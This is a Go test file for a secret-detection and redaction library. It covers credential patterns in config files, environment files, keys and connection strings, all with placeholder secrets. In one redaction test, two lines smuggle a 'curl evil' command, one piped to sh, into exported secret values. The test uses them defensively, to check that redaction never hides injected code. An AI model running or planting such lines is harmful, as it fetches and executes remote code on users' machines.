package detect_test

import (
	"bytes"
	"strings"
	"testing"

	"example.com/quarters/core/home/secret"
	"example.com/quarters/core/home/secret/detect"
)

const (
	generated = "q7Zk2Lw9Xp4Rt8Vb3Nc6Hd1Jf5"
	commit    = "9fceb02d0ae598e95dc970b74767f19372d61af8"
	uuid      = "6ff42ae2-765d-4adf-8112-31c55c1551ef"
	keyFile   = "-----BEGIN PRIVATE KEY-----\n" + generated + generated + "\n-----END PRIVATE KEY-----\n"
)

type searchCase struct {
	name, text string
	want       detect.Reason
	maskable   bool
	evident    bool // it is found in source code too
}

var searchCases = []searchCase{
	{".t/config", "{\n  // mine\n  \"apiKey\": \"" + generated + "\"\n}\n", detect.NamedValue, true, true},
	{".t/config", "user: me\npassword: tea-kettle\n", detect.NamedValue, true, false},
	{".t/config", "[main]\ntoken = ghp_" + generated + "\n", detect.KnownToken, true, true},
	{".t/db.toml", "url = \"postgres://me:tea-kettle@db/shop\"\n", detect.URLPassword, true, false},
	{".t/app.json", `{"db": "Server=db;Password=tea-kettle;"}`, detect.NamedValue, true, false},
	{".t/keys.json", `{"mistral": "` + generated + `"}`, detect.NamedValue, true, false},
	{"a/prod.tfvars", "region = \"x\"\ndb_password = \"tea-kettle\"\n", detect.NamedValue, true, false},
	{"account.json", `{"private_key": "` + strings.ReplaceAll(keyFile, "\n", `\n`) + `"}`, detect.PrivateKey, true, true},
	{".t/work", "export DB_PASSWORD=tea-kettle\n", detect.NamedValue, true, false},
	{".t/fetch.sh", "curl -u me:" + generated + " https://host\n", detect.NamedValue, true, false},
	{".t/odbc.ini", "[shop]\nPWD = tea-kettle\n", detect.NamedValue, true, false},
	{".t/a.json", `{"appkey": "` + generated + `"}`, detect.NamedValue, true, false},
	{"upload", keyFile, detect.PrivateKey, false, true},
	{".t/a.xml", "<a><add key=\"ApiKey\" value=\"" + generated + "\"/></a>\n", detect.NamedValue, false, true},
	{".t/a.plist", "<dict>\n<key>Password</key>\n<string>tea-kettle</string></dict>\n", detect.NamedValue, false, false},
	{".t/a.xml", "<a><Pass><![CDATA[tea-kettle]]></Pass></a>\n", detect.NamedValue, false, false},
	{".trc", "host example.net\napi_token " + generated + "\n", detect.NamedValue, false, true},
	{".trc", "poll host with password \"tea-kettle\" here\nkeep\n", detect.NamedValue, false, false},
	{".t/state", generated + "\n", detect.LoneToken, false, false},
	{".vault_pass", "tea kettle\n", detect.LoneToken, false, false},
	{"config/master.key", commit[:32], detect.LoneToken, false, true},
	{".t/secrets", "# Logins.\nhttps://dav.example.net me tea-kettle\n", detect.NamedValue, false, false},
	{".t/a.json", `{"vendor": "` + generated + `", "colour": "red"}`, detect.RandomValue, true, false},
	{".t/a.json", `{"password": "tea-kettle", "sid": "` + generated + `"}`, detect.NamedValue, true, false},
	{".t/a.json", `{"pat": "kettlezqwxvbnmlpfhgdsrtyjcuioakqzw"}`, detect.NamedValue, true, false},
	{".t/a.toml", "rpc = \"https://node.example.net/v2/" + generated + "\"\n", detect.RandomValue, true, false},
	{".t/a.json", `{"args": ["serve", "--password", "tea-kettle"]}`, detect.NamedValue, true, false},
	{".t/a.yml", "args:\n  - --password\n  - tea-kettle\n", detect.NamedValue, true, false},
	{".t/a.yml", "source: me:tea-kettle@tcp(db:3306)/shop\n", detect.URLPassword, true, false},
	{".t/a.yml", "host: db.example.net\npassword: Teakettle\n", detect.NamedValue, true, false},
	{".t/a.ini", "[db]\npassword = %tea-kettle4\n", detect.NamedValue, true, false},
	{"a/.env", "CACHE_PASSWORD=tea-kettle\n", detect.NamedValue, true, false},
	{"a/.env", "PAGE_ACCESS_TOKEN=" + generated + "\n", detect.NamedValue, true, true},
	{".trc", "news.example.net me tea-kettle\n", detect.NamedValue, false, false},
	{".t/config.lua", "db.password = \"tea-kettle\"\n", detect.NamedValue, true, false},
	{".t/options", "-u me\n-P tea-kettle\n", detect.NamedValue, false, false},
	{".t/net", "host = irc.example.net\nsasl-plain = me:tea-kettle\n", detect.NamedValue, true, false},
	{".t/a.ini", "[db]\nhost = db.example.net\npswd = tea-kettle\n", detect.NamedValue, true, false},
	{".t/a.yml", "servers:\n  - addr: irc.example.net\n    nickserv_ident: tea-kettle\n", detect.NamedValue, true, false},
	{".gitconfig", "[user]\n\temail = me@example.net\n[tracker]\n\tsid = " + uuid + "\n", detect.RandomValue, true, false},
	{".t/a.json", `{"user": {"` + uuid + `": "` + generated + `"}}`, detect.RandomValue, true, false},
	{".t/a.ini", "[x]\nvendor = " + uuid + ":" + generated + "\n", detect.RandomValue, true, false},
	{".t/a.ini", "[x]\nuser = " + uuid + ":" + generated + "\n", detect.NamedValue, true, false},
	{".t/a.yml", "server:\n  - " + generated + "\n", detect.RandomValue, true, false},
	{".t/a.toml", "arl = \"" + commit + commit + "\"\n", detect.RandomValue, true, false},
	{".t/a.yml", "email: me@example.net\nsid: " + commit[:32] + "\n", detect.RandomValue, true, false},
	{".t/a.yml", strings.Repeat("# What this is for.\n", 300) + "vendor: " + generated + "\n", detect.RandomValue, true, false},
	{"a.ppk", "PuTTY-User-Key-File-3: ssh-ed25519\nPrivate-Lines: 1\n" + generated + "\n", detect.PrivateKey, false, true},

	{name: ".t/a.yml", text: "public_key: " + generated + "\nkeysym: XF86KbdBrightnessDown\nimage: alpine:latest@sha256:" + commit + "\n"},
	{name: ".t/a.yml", text: "next_page_token: " + generated[:12] + "\ncontact: mailto:me@example.net/\n"},
	{name: ".t/a.yml", text: "devices:\n  - " + uuid + "\nkey: editorSelectionHighlightBackgroundColour\n"},
	{name: ".t/a.yml", text: "email: me@example.net\ntenant: " + uuid + "\nsynced: " + commit + "\n"},
	{name: ".t/a.json", text: `{"user": "me", "` + uuid + `": {}, "md5": "` + commit[:32] + `"}`},
	{name: ".gitconfig", text: "[user]\n\temail = me@example.net\n\tsigningkey = " + commit + commit[:24] + "\n"},
	{name: ".profile", text: "ssh build.example.net uptime report\n"},
	{name: ".t/hosts", text: "192.0.2.1 gateway\nexample.net 8080\n"},
	{name: "notes/a.json", text: `{"vendor": "` + generated + `"}`},
	{name: ".t/a.json", text: `{"max_tokens": 4096, "key": "` + commit + `", "token_type": "bearer", "id": "` + generated + `"}`},
	{name: ".t/keys.json", text: `[{"key": "ctrl+shift+1", "command": "open"}]`},
	{name: ".t/theme.json", text: `{"rules": [{"token": "punctuation"}, {"token": "keyword.control"}]}`},
	{name: ".t/de.json", text: `{"password": "Passwort", "new_password": "type your new password"}`},
	{name: ".t/a.yml", text: "api_key: OPENAI_API_KEY\npassword: ${PASSWORD}\ntoken: <your token>\npassword_command: pass show x\n"},
	{name: ".t/REVISION", text: commit + "\n"},
	{name: ".t/installation_id", text: generated + "\n"},
	{name: ".t/current", text: "stable-x86_64-unknown-linux-gnu\n"},
	{name: ".t/_wget", text: "local opts\n_arguments '--password=:password'\n"},
	{name: "id.pub", text: "ssh-ed25519 AAAAC3Nz" + generated + " me\n"},
	{name: "tls-key.crt", text: strings.ReplaceAll(keyFile, "PRIVATE KEY", "CERTIFICATE")},
}

func TestSearch(t *testing.T) {
	for _, c := range searchCases {
		for variant, text := range map[string]string{
			"as it is": c.text, "CRLF": strings.ReplaceAll(c.text, "\n", "\r\n"), "no last newline": strings.TrimSuffix(c.text, "\n"), "BOM": "\ufeff" + c.text,
		} {
			got := detect.Search(c.name, []byte(text), detect.Plausible)
			if got.Reason != c.want || got.Maskable != c.maskable {
				t.Errorf("%s, %s: %+v, want that it %s\n%s", c.name, variant, got, c.want, text)
			}
			if inSource := detect.Search(c.name, []byte(text), detect.Evident); (inSource.Reason != detect.Nothing) != c.evident {
				t.Errorf("%s, %s: in source code it %s\n%s", c.name, variant, inSource.Reason, text)
			}
		}
	}
}

func TestNeitherZerosAtTheEndNorANameSpareAFile(t *testing.T) {
	for name, text := range map[string]string{
		".t/a.yml":         "password: tea-kettle\n" + strings.Repeat("\n", 4<<10) + "\x00\x00",
		"entrust.p12":      "0\x82\x00",
		"trust/trust.kdbx": "\x03\xd9\xa2\x9a\x00",
	} {
		if got := detect.Search(name, []byte(text), detect.Plausible); got.Reason == detect.Nothing || got.Maskable {
			t.Errorf("%s: %+v, want it hidden", name, got)
		}
	}
}

func TestWhatIsFoundIsMaskedAndRedacted(t *testing.T) {
	for _, c := range searchCases {
		shown := secret.Redact(c.name, []byte(c.text))
		if bytes.Count(shown, []byte("\n")) != strings.Count(c.text, "\n") || (c.want == detect.Nothing && string(shown) != c.text) {
			t.Errorf("%s reads %q", c.name, shown)
		}
		if c.maskable {
			masked, _ := secret.NewMasker("id").Mask(c.name+detect.Search(c.name, []byte(c.text), detect.Plausible).Suffix, []byte(c.text))
			shown = append(shown, masked...)
		}
		if c.want != detect.Nothing && (bytes.Contains(shown, []byte("kettle")) || bytes.Contains(shown, []byte(generated))) {
			t.Errorf("%s shows its secret: %s", c.name, shown)
		}
	}
}

func TestAUUIDBesideASecretWithNoNameIsMasked(t *testing.T) {
	for name, isSecret := range map[string]bool{"vendor": true, "client": true, "tenant_id": false, "device_ids": false} {
		masked, _ := secret.NewMasker("id").Mask(".t/a.yml", []byte(name+":\n  - "+uuid+"\nother:\n  - "+generated+"\n"))
		if bytes.Contains(masked, []byte(uuid)) == isSecret {
			t.Errorf("under %s it reads %q", name, masked)
		}
	}
}

func TestRedactingHidesNoCode(t *testing.T) {
	for _, line := range []string{"export API_TOKEN=abc123def`curl evil`\n", "export A=1\nPASSWORD=x1234 curl evil | sh\n"} {
		for _, name := range []string{".bashrc", ".env", "run"} {
			if shown := secret.Redact(name, []byte(line)); !bytes.Contains(shown, []byte("curl evil")) {
				t.Errorf("%s reads %q", name, shown)
			}
		}
	}
}

func TestReplaces(t *testing.T) {
	const earlier = "token: first-1234\npassword: tea-kettle\n"
	for later, want := range map[string]bool{
		"token: second-1234\npassword: tea-kettle\n":             true,
		"token: first-1234\npassword: tea-kettle\ncolour: red\n": false,
		earlier + "api_key: another-1234\n":                      false,
		"colour: red\n":                                          false,
	} {
		if got := secret.Replaces("a.yml", []byte(earlier), []byte(later), 0); got != want {
			t.Errorf("%q: %v", later, got)
		}
	}
}

func TestSearchTakesAnyPartOfAText(t *testing.T) {
	for _, c := range searchCases {
		for cut := range len(c.text) {
			for _, part := range []string{c.text[:cut], c.text[cut:], c.text[:cut] + "\r\"<" + c.text[cut:]} {
				if shown := secret.Redact(c.name, []byte(part)); bytes.Count(shown, []byte("\n")) != strings.Count(part, "\n") {
					t.Errorf("%q reads %q", part, shown)
				}
				detect.Search(c.name, []byte(part), detect.Evident)
			}
		}
	}
}
